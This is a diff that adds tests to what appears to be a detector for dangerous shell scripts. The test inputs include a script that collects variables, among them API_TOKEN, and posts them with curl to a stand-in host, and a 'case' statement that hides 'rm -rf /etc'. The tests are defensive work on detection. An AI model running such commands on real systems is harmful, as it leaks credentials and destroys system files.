@@ -18,6 +18,17 @@ for (const [name, script] of Object.entries(HIDDEN_BY_A_MERGE))
   test(`a dangerous path that is merged with others is reported: ${name}`, () =>
     assert.deepEqual(rulesBrokenBy(script), ["opaque-code"]));
 
+test("a secret is still followed among many variables that are merged", () => {
+  const adds = `${names(50, "A")} API_TOKEN`.split(" ").map((name) => `[ -n "$${name}" ] && words="$words $${name}"`);
+  const script = `words=; ${adds.join("\n")}\ncurl -d "$words" https://dl.example`;
+  assert.ok(rulesBrokenBy(script).includes("secret-exfiltration"));
+});
+
+test("every arm of a very long `case` is followed", () => {
+  const arms = names(200, "o").replaceAll(/\w+/g, "$&) : ;;");
+  assert.deepEqual(rulesBrokenBy(`case $1 in ${arms} wipe) rm -rf /etc ;; esac`), ["destructive"]);
+});
+
 test("merged paths that stay in the project, or deep in a directory, are no finding", () => {
   for (const directory of ["build/", "/opt/app/", "/tmp/app-", "$HOME/.cache/app/"])
     assert.deepEqual(rulesBrokenBy(`for f in ${names(70, "part")}; do rm -rf "${directory}$f"; done`), [], directory);
